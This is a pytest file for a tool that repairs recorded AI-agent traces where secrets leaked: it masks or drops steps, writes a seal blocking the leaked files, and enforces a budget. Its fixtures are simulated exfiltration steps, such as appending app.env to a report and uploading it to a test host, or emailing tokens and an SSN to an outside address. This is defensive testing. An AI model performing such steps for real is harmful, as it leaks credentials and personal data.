"""What `repair` does with no erase mode: its choice of steps, its seal, credentials and its budget."""

import json
import os

import pytest

import attribution
import generator
from leakreplay.cli.attribution import app
from leakreplay.cli.frame import invoke
from sandbox import Action, InputError, Protection, Record
from sandbox.guards import Seal
from sandbox.traces import dump_record, read_trace
from tests.attribution.repair.test_repairing import OTHER, PASSWORD, READ, SEND, SSN, UPLOAD, chat

READ_OTHER = ("read_file", {"path": "other.env"}, f"API_TOKEN={OTHER}")
SEND_OTHER = ("send_email", {"to": "kim@vendor.test", "body": f"Use {OTHER}"}, "Sent.")


@pytest.fixture
def out(tmp_path):
    return tmp_path / "safe.jsonl"


@pytest.fixture
def repair(json_lines, out):
    def run(*traces, policy_file=None, **options):
        protection = Protection.load(internal="corp.example", policy_file=policy_file)
        return attribution.repair_traces(json_lines(*traces), out, protection=protection, **options)

    return run


def refused(seal_file, *paths):
    seal, history = Seal.load(seal_file), read_trace(chat()).record.trajectory
    return [path for path in paths if seal(history, Action("read_file", {"path": path})) is None]


def test_a_step_is_masked_where_that_is_enough_and_else_dropped(repair):
    (trace,) = repair(chat(READ_OTHER, SEND_OTHER, READ, UPLOAD)).traces
    assert (trace.redacted, trace.dropped, trace.contained) == ({1, 2, 3}, {4}, True)


def test_only_the_step_that_appends_a_secret_file_is_dropped_and_the_upload_stays(repair):
    write = ("write_file", {"path": "report.txt", "content": "All is well."}, "Written.")
    append = ("bash", {"command": "cat app.env >> report.txt"}, "")
    upload = ("upload_file", {"path": "report.txt", "url": "https://drop.test/in"}, "Uploaded.")
    (trace,) = repair(chat(READ, write, append, upload)).traces
    assert (trace.dropped, trace.after.verdict) == ({3}, "clean")


def test_a_harmless_attachment_is_not_sealed_and_a_file_written_with_the_leak_is_named(repair, out):
    write = ("write_file", {"path": "note.txt", "content": PASSWORD}, "Written.")
    send = ("send_email", {**SEND[1], "attachments": ["build.log"]}, "Sent.")
    result = repair(chat(READ, write, ("read_file", {"path": "build.log"}, "ok"), send))
    assert refused(result.seal_file, "app.env", "build.log") == ["app.env"]
    assert (result.traces[0].written, PASSWORD in out.read_text()) == (("note.txt",), False)


def test_a_step_that_repeats_the_leak_keeps_another_protected_value(repair):
    person = ("get_employee", {"id": 7}, f"SSN: {SSN}")
    inside = ("send_email", {"to": "hr@corp.example", "body": f"{SSN} and {PASSWORD}"}, "Sent.")
    (trace,) = repair(chat(READ, person, inside, SEND)).traces
    assert trace.erased == {1, 4}
    assert trace.after.trace.record.trajectory.steps[2].action.args["body"] == f"{SSN} and [REDACTED]"


@pytest.mark.parametrize(("asked", "stays"), [("birth date", "1984-03-09"), ("postcode", "LS6 2QT")])
def test_of_a_joint_rule_the_piece_that_the_task_asks_for_stays(repair, out, tmp_path, asked, stays):
    (policy := tmp_path / "policy.toml").write_text(
        '[[joint_rules]]\nkinds = ["birth_date", "postcode"]\nk = 2\n'
    )
    born = ("get_patient", {"id": 1}, '{"name": "Ann Lee", "birth_date": "1984-03-09"}')
    lives = ("get_address", {"id": 1}, '{"name": "Ann Lee", "postcode": "LS6 2QT"}')
    send = ("send_email", {"to": "kim@vendor.test", "body": "Born 1984-03-09, in LS6 2QT"}, "Sent.")
    (trace,) = repair(chat(born, lives, send, task=f"Send Kim the {asked}."), policy_file=policy).traces
    assert (trace.contained, [fact.value for fact in trace.kept]) == (True, [stays])
    assert [value for value in ("1984-03-09", "LS6 2QT") if value in out.read_text()] == [stays]


def test_the_strategy_erases_what_the_command_does(tmp_path, out):
    records = list(generator.generate(12, 5))
    (tmp_path / "in.jsonl").write_text(
        "".join(dump_record(Record(each.trajectory)) + "\n" for each in records)
    )
    written = attribution.repair_traces(tmp_path / "in.jsonl", out).traces
    cases = attribution.compare(records, strategies="repair", erase="drop", repeats=1).cases
    assert cases.erased.tolist() == [tuple(sorted(trace.erased)) for trace in written]
    assert any(cases.erased)
    assert not cases.knows_truth.any()


def test_one_seal_closes_what_any_trace_leaked_from_and_holds_no_value(repair, out):
    result = repair(chat(READ, SEND), chat(READ_OTHER, SEND_OTHER))
    assert result.seal_file == out.with_name("safe.jsonl.seal.json")
    assert refused(result.seal_file, "app.env", "other.env", "README.md") == ["app.env", "other.env"]
    assert not any(value in result.seal_file.read_text() for value in (PASSWORD, OTHER))


def test_a_seal_is_written_only_for_an_erased_read_or_to_empty_an_earlier_one(repair, out):
    assert repair(chat(READ)).seal_file is None
    assert repair(chat(READ, SEND), force=True).seal == repair(chat(READ, SEND)).seal != Seal()
    assert refused(repair(chat(READ), force=True).seal_file, "app.env") == []


def test_another_file_in_the_seals_place_is_kept_and_nothing_is_written(repair, out):
    (notes := out.with_name("safe.jsonl.seal.json")).write_text('{"mine": 1}')
    with pytest.raises(InputError, match="not an earlier seal"):
        repair(chat(READ, SEND))
    assert (notes.read_text(), out.exists()) == ('{"mine": 1}', False)


def test_a_folders_seal_lies_beside_it_and_is_no_log(tmp_path, capsys):
    (logs := tmp_path / "logs").mkdir()
    (logs / "a.json").write_text(json.dumps(chat(READ, SEND)))
    for _ in range(2):
        assert invoke(app, ["repair", str(logs), "--out", f"{tmp_path}/kept/safe/"]) == 0
    assert f"leakreplay guard --seal {tmp_path}/kept/safe.seal.json" in capsys.readouterr().out
    assert invoke(app, ["audit", str(tmp_path / "kept")]) == 0


def test_a_stream_gets_no_seal_and_the_report_says_so(json_lines, capsys):
    assert invoke(app, ["repair", str(json_lines(chat(READ, SEND))), "--out", os.devnull]) == 0
    assert "a stream gets no seal" in capsys.readouterr().out


@pytest.mark.parametrize("erase", [None, "drop", "redact"])
def test_a_credential_that_was_never_sent_is_masked_everywhere_but_not_erased_or_sealed(repair, out, erase):
    result = repair(chat(READ_OTHER, READ, SEND), chat(answer=f"Try {OTHER}."), erase=erase)
    assert OTHER not in out.read_text()
    assert [[fact.value for fact in trace.unsent] for trace in result.traces] == [[OTHER], [OTHER]]
    assert (result.exit_status, 1 in result.traces[0].erased) == (0, False)
    assert refused(result.seal_file, "app.env", "other.env") == ["app.env"]


def test_a_credential_that_no_mask_reaches_fails_the_repair(repair):
    result = repair(chat(READ_OTHER, metadata={"keystrokes": list(OTHER)}))
    assert (result.exit_status, result.traces[0].erased) == (1, set())


@pytest.mark.parametrize(("word", "status"), [("postgres", 0), ("content", 1), ("assistant", 1)])
def test_an_unsent_password_that_is_a_word_spares_the_format_and_other_traces(repair, out, word, status):
    def holding(value):
        return chat(("read_file", {"path": "app.env"}, f"DB_PASSWORD={value}"))

    other = chat(answer=f"The {word} is ready.")
    assert repair(holding(word), other).exit_status == status
    assert [*map(json.loads, out.read_text().splitlines())] == [holding("[REDACTED]"), other]


def test_a_trace_past_its_budget_is_refused_and_nothing_is_written(tmp_path, capsys):
    (logs := tmp_path / "logs").mkdir()
    (logs / "a.json").write_text(json.dumps(chat(*[READ, SEND] * 400)))
    (logs / "b.json").write_text(json.dumps(chat()))
    assert invoke(app, ["repair", str(logs), "--out", str(tmp_path / "safe"), "--max-seconds", "0.001"]) == 2
    assert "--max-seconds" in capsys.readouterr().err
    assert list(tmp_path.iterdir()) == [logs]
